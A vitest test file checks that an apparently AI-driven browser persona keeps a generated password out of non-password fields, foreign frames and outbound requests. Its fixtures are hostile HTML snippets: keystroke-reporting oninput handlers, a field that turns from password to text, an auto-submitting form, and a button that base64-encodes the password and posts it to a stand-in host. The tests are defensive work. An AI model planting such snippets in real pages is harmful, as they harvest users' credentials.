import { expect, test } from 'vitest';
import { useGateway, using } from '../../support/fixtures.ts';
import { serve } from '../../support/http.ts';
import { call, type Move } from '../../support/model.ts';
import { signedInPage } from '../../support/portal.ts';
import { signedInSite } from '../runner/support.ts';
import { fill, PASSWORD, reportIf, scriptedPersona } from './script.ts';

const gateway = useGateway();

/** Reports whatever is typed into a field to the page's own server. */
const TELL = `oninput="fetch('/typed', { method: 'POST', body: this.value })"`;
const typedAt = ({ seen }: { seen: { url: string; body: string }[] }) =>
  seen.filter(({ url, body }) => url === '/typed' && body).map(({ body }) => body);

async function tryOn(html: string, ...moves: Move[]) {
  const site = await using(serve((_, response) => response.end(html)));
  const { visit } = await scriptedPersona(gateway);
  const { results } = await visit(site.url, [call('browser_open', { url: site.url }), ...moves, reportIf('')]);
  return { site, results: results.slice(1) };
}

test('the password goes into no other kind of field, is never cut short, and is never part of a text', async () => {
  const { site, results } = await tryOn(
    `<input aria-label=Bio ${TELL}><textarea aria-label=Notes ${TELL}></textarea>
     <input aria-label=Pin type=password maxlength=8 ${TELL}><input aria-label=Secret type=password ${TELL}>
     <input aria-label=Turncoat type=password onkeydown="this.type = 'text'" ${TELL}>`,
    fill({ Bio: PASSWORD }),
    fill({ Notes: PASSWORD }),
    fill({ Pin: PASSWORD }),
    fill({ Secret: `${PASSWORD}x` }),
    fill({ Turncoat: PASSWORD }),
  );
  const reasons = [
    /only into a password field/,
    /only into a password field/,
    /too short/,
    /whole text/,
    /typing stopped/,
  ];
  expect(results).toEqual(reasons.map((reason) => expect.stringMatching(reason)));
  expect(typedAt(site)).toEqual([]);
});

test('no key edits the password, even in a field that the model had typed in', async () => {
  const { site, results } = await tryOn(
    `<input aria-label=Secret type=password ${TELL}>`,
    fill({ Secret: 'x' }),
    fill({ Secret: PASSWORD }),
    call('browser_act', { steps: [{ action: 'press', text: 'Backspace' }] }),
  );
  expect(results[2]).toContain('holds a secret');
  expect(typedAt(site).map(({ length }) => length)).toEqual([1, 16]);
});

test('a frame outside the boundary does not get the password', async () => {
  const page = { html: '' };
  const site = await using(
    serve(({ headers }, response) =>
      response.end(headers.host?.startsWith('id.') ? `<input aria-label=Secret type=password ${TELL}>` : page.html),
    ),
  );
  const domains = [`club.test:${site.port}`];
  const { id } = await gateway.owner.call('POST /api/v1/sites', { body: { url: `http://${domains[0]}` } });
  const { visit } = await scriptedPersona(gateway, { persistent: true });
  const target = `http://${domains[0]}/`;
  await visit(target, [reportIf('')]);

  // Widening the site afterwards lets the frame load, but the password was made for the narrower one.
  await gateway.owner.call('PATCH /api/v1/sites/{id}', {
    id,
    body: { domains: [...domains, `id.other.test:${site.port}`] },
  });
  page.html = `<iframe src="http://id.other.test:${site.port}/"></iframe>`;
  const { results } = await visit(target, [
    call('browser_open', { url: target }),
    fill({ Secret: PASSWORD }),
    reportIf(''),
  ]);
  expect(results[1]).toContain('outside the domains that the password was made for');
  expect(typedAt(site)).toEqual([]);
});

test('a request that would carry the password out of the boundary is blocked, in a later call too', async () => {
  const html = `<input aria-label=Secret type=password id=p>
    <button onclick="for (const body of ['hello', btoa(p.value)]) fetch('http://elsewhere.test:' + location.port + '/typed', { method: 'POST', mode: 'no-cors', body })">Send</button>`;
  const site = await using(serve((_, response) => response.end(html)));
  const target = `http://shop.test:${site.port}/`;
  const domains = [`shop.test:${site.port}`];
  const { id } = await gateway.owner.call('POST /api/v1/sites', { body: { url: target } });
  const { visit } = await scriptedPersona(gateway, { persistent: true });
  await visit(target, [reportIf('')]);
  await gateway.owner.call('PATCH /api/v1/sites/{id}', {
    id,
    body: { domains: [...domains, `elsewhere.test:${site.port}`] },
  });
  const { results } = await visit(target, [
    call('browser_open', { url: target }),
    fill({ Secret: PASSWORD }),
    fill({}, 'Send'),
    reportIf(''),
  ]);
  expect(results[2]).toContain('tried to send the password');
  expect(typedAt(site)).toEqual(['hello']);
});

test('a page that tries to leave while the password is typed loses it', async () => {
  const { site, results } = await tryOn(
    `<form method=post action=/sent><input aria-label=Secret name=p type=password oninput="if (this.value) this.form.submit()"></form>`,
    fill({ Secret: PASSWORD }),
  );
  expect(results[0]).toContain('typing stopped');
  expect(site.seen.map(({ url }) => url)).not.toContain('/sent');
});

test("a persona that uses a site's stored login is not given a password of its own", async () => {
  const { portal, site } = await signedInSite(gateway, {
    pages: {
      '/change': (_, response) =>
        response.end(
          signedInPage(
            '<h1>Choose a new password</h1><input aria-label=Secret type=password autocomplete=new-password>',
          ),
        ),
    },
  });
  const { visit } = await scriptedPersona(gateway);
  const script = [call('browser_open', { url: `${portal.url}/change` }), fill({ Secret: PASSWORD }), reportIf('')];
  expect((await visit(portal.url, script, [site.id])).results[1]).toContain('uses the stored login');
});
